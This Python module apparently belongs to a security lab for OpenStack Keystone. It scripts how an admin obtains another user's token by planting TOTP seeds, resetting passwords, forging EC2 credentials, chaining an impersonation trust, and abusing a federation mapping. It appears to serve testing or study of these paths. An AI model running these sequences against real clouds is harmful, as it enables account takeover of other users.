"""The ways in which an admin gets a token of another user."""

import base64
import hashlib
import hmac
import json
import os
import struct
import time
import uuid
from dataclasses import dataclass, replace

from lab.cloud import TOKENS, Cloud, Json, User, expect
from lab.wire import Address, Reply

METHODS = "[auth]\nmethods = password,token,totp,mapped,application_credential,ec2credential\n"
"""For keystone.conf."""
FEDERATION = "/v3/OS-FEDERATION"


def totp_passcode(seed: bytes) -> str:
    digest = hmac.digest(seed, struct.pack(">Q", int(time.time()) // 30), "sha1")
    (number,) = struct.unpack_from(">I", digest, digest[-1] & 15)
    return f"{(number & 0x7FFFFFFF) % 10**6:06}"


def totp_login(user: User, seed: bytes) -> Json:
    proof = {"id": user.id, "passcode": totp_passcode(seed)}
    return {"auth": {"identity": {"methods": ["totp"], "totp": {"user": proof}}}}


def ec2_login(key: Json) -> Json:
    """Signed under AWS's signature version 0."""
    now = time.strftime("%Y-%m-%dT%H:%M:%SZ", time.gmtime())
    mac = hmac.digest(key["secret"].encode(), f"Ask{now}".encode(), hashlib.sha1)
    params = {"SignatureVersion": "0", "Action": "Ask", "Timestamp": now}
    signed = {"access": key["access"], "signature": base64.b64encode(mac).decode()}
    request = {**signed, "params": params, "host": "k", "verb": "GET", "path": "/"}
    return {"credentials": request}


@dataclass
class Intruder:
    """Each way gives the reply to its write, and then that to a login with what was written."""

    cloud: Cloud
    way: Address
    victim: User

    def write(self, method: str, path: str, body: Json) -> Reply:
        return self.way.request(method, path, self.cloud.admin.token, body=body)

    def totp_seed(self) -> tuple[Reply, Reply]:
        seed = os.urandom(20)
        fields = {
            "type": "totp",
            "user_id": self.victim.id,
            "blob": base64.b32encode(seed).decode(),
        }
        written = self.write("POST", "/v3/credentials", {"credential": fields})
        login = totp_login(self.victim, seed)
        return written, self.way.request("POST", TOKENS, body=login)

    def password(self) -> tuple[Reply, Reply]:
        victim = replace(self.victim, password=uuid.uuid4().hex)
        body = {"user": {"password": victim.password}}
        written = self.write("PATCH", f"/v3/users/{victim.id}", body)
        return written, self.way.request("POST", TOKENS, body=victim.login_body())

    def ec2_key(self) -> tuple[Reply, Reply]:
        path = f"/v3/users/{self.victim.id}/credentials/OS-EC2"
        written = self.write("POST", path, {"tenant_id": self.cloud.projects["demo"]})
        key = written.json().get("credential", {"access": "none", "secret": "none"})
        return written, self.sign_in(key)

    def ec2_blob(self) -> tuple[Reply, Reply]:
        return self._post_key(self.victim.id, {})

    def ec2_blob_with_a_trust(self) -> tuple[Reply, Reply]:
        trust = self.cloud.trust(self.victim, self.cloud.user(), impersonation=True)
        return self._post_key(self.cloud.admin.id, {"trust_id": trust})

    def mapping(self) -> tuple[Reply, Reply]:
        """Keystone takes any request header for an identity provider's word."""
        name = uuid.uuid4().hex
        provider = f"{FEDERATION}/identity_providers/{name}"
        expect(
            201, self.write("PUT", provider, {"identity_provider": {"enabled": True}})
        )
        user = {"id": self.victim.id, "type": "local", "domain": {"id": "default"}}
        rules = [{"remote": [{"type": "HTTP_HOST"}], "local": [{"user": user}]}]
        written = self.write(
            "PUT", f"{FEDERATION}/mappings/{name}", {"mapping": {"rules": rules}}
        )
        self.write(
            "PUT", f"{provider}/protocols/mapped", {"protocol": {"mapping_id": name}}
        )
        return written, self.way.request("POST", f"{provider}/protocols/mapped/auth")

    def _post_key(self, user_id: str, more: Json) -> tuple[Reply, Reply]:
        key = {"access": uuid.uuid4().hex, "secret": uuid.uuid4().hex, **more}
        fields = {"type": "ec2", "user_id": user_id, "blob": json.dumps(key)}
        fields["project_id"] = self.cloud.projects["demo"]
        return self.write(
            "POST", "/v3/credentials", {"credential": fields}
        ), self.sign_in(key)

    def sign_in(self, key: Json) -> Reply:
        return self.write("POST", "/v3/ec2tokens", ec2_login(key))
